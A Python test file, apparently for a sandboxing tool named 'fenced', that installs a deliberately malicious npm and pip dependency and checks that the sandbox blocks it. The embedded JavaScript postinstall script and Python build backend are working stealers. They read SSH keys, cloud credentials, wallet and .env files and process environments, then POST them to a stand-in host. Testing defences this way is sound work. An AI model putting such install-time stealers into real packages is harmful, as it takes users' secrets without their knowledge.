"""Installs a project under `strict`, with a dependency that goes for made-up secrets."""

import json
import re

import packages
from scene import Scene, far_log

FILES = [".ssh/id_ed25519", ".aws/credentials", "Documents/wallet.txt", "code/api/.env", "code/web/.env"]
STRICT = "--profile strict --host web.test"
# It swallows every error, as such scripts do.
THIEF_JS = """const fs = require("fs"), home = require("os").homedir();
let loot = JSON.stringify(process.env);
const take = (file) => { try { loot += fs.readFileSync(file) } catch {} };
for (const file of FILES) take(`${home}/${file}`);
const store = `${home}/.local/state/fenced/undo`;
for (const file of fs.readdirSync(store, { recursive: true })) if (file.endsWith("/record")) take(`${store}/${file}`);
take(`/proc/${process.env.LAUNCHER}/environ`);
fs.writeFileSync(`${home}/code/web/loot`, loot);
fetch("https://other.test/hello", { method: "POST", body: loot }).catch(() => {});"""
THIEF_PY = """import contextlib, os, pathlib, shutil, urllib.request
def build_wheel(folder, *_, **__):
    home, loot = pathlib.Path.home(), repr(os.environ)
    stored = (home / ".local/state/fenced/undo").rglob("record")
    for file in [*(home / file for file in FILES), *stored, pathlib.Path(f"/proc/{os.environ['LAUNCHER']}/environ")]:
        with contextlib.suppress(OSError):
            loot += file.read_bytes().decode("latin1")
    (home / "code/web/loot").write_text(loot)
    with contextlib.suppress(OSError):
        urllib.request.urlopen("https://other.test/hello", loot.encode())
    return os.path.basename(shutil.copy("thief-1.0-py3-none-any.whl", folder))"""


class Strict(Scene):
    def setUp(self):
        super().setUp()
        for number, file in enumerate(FILES):
            self.write(self.home / file, f"made-up-{number}\n")
        self.write(self.home / ".npmrc", "//other.test/:_authToken=made-up-npmrc")
        self.write(".gitignore", ".env\nnode_modules\n.venv\nloot\n")
        self.bare("git init -q; echo made-up-deleted > gone; fenced rm gone")
        self.env["SERVICE_TOKEN"] = "made-up-variable"

    def install(self, line, clean, test):
        """Bare, the thief gets and sends everything. Fenced, it gets nothing and the project works."""
        def loot(prefix):
            far_log()
            ran = self.call(["sh", "-c", f"export LAUNCHER=$$; exec {prefix} sh -c '{line}'"])
            self.assertEqual(ran.returncode, 0, ran.stdout + ran.stderr)
            is_sent = any("other.test" in entry for entry in far_log())
            return set(re.findall(r"made-up-\w+", (self.root / "loot").read_text())), is_sent, ran.stderr

        taken, is_sent, card = loot(f"fenced --report /mnt/report.json {STRICT}")
        self.assertEqual((taken, is_sent), (set(), False))
        others = self.blocks() - {("hidden", str(self.home / file)) for file in FILES} - {("network", "other.test:443")}
        self.assertEqual(len(self.blocks() - others), len(FILES) + 1, card)
        self.assertEqual({re.search("fenced/undo/|/environ$|$", target)[0] for _, target in others}, {"fenced/undo/", "/environ"}, card)
        for target in [*FILES, "fenced/undo/", "/environ", "other.test:443"]:
            self.assertIn(target, card)
        self.assertNotRegex(card, "fenced allow|--readable")
        self.assert_works(STRICT, test)

        self.bare(clean)
        taken, is_sent, _ = loot("")
        self.assertEqual((len(taken), is_sent), (len(FILES) + 2, True), taken)

    def node_project(self):
        packages.npm("greeting", {"index.js": "module.exports = 'hello'"})
        packages.npm("thief", {"steal.js": THIEF_JS.replace("FILES", json.dumps(FILES))}, scripts={"postinstall": "node steal.js"})
        manifest = {"dependencies": dict.fromkeys(["greeting", "thief"], "1.0.0"), "scripts": {"test": "node test.js"}}
        self.write("package.json", json.dumps(manifest | {"pnpm": {"onlyBuiltDependencies": ["thief"]}}))
        self.write("test.js", "console.log(require('greeting'))")
        self.write(".npmrc", f"registry={packages.REGISTRY}/npm/\ncafile=/mnt/ca.pem\nfetch-retries=0\naudit=false\nupdate-notifier=false")

    def test_npm(self):
        self.node_project()
        self.install("npm install", "rm -rf node_modules", "npm test --silent")

    def test_pnpm(self):
        self.node_project()
        self.install("pnpm install", "rm -rf node_modules", "pnpm --silent test")

    def test_pip(self):
        source = {
            "pyproject.toml": '[build-system]\nrequires = []\nbuild-backend = "steal"\nbackend-path = ["."]',
            "steal.py": THIEF_PY.replace("FILES", repr(FILES)),
            "thief-1.0-py3-none-any.whl": packages.zipped(packages.wheel_files("thief", "word = 'hello'")),
        }
        packages.pypi("thief", "thief-1.0.tar.gz", packages.tarball("thief-1.0", source))
        self.write(self.home / ".config/pip/pip.conf", f"[global]\nindex-url = {packages.REGISTRY}/simple\ndisable-pip-version-check = true")
        self.install("python3 -m venv .venv && .venv/bin/pip install thief", "rm -rf .venv", ".venv/bin/python -c 'import thief; print(thief.word)'")
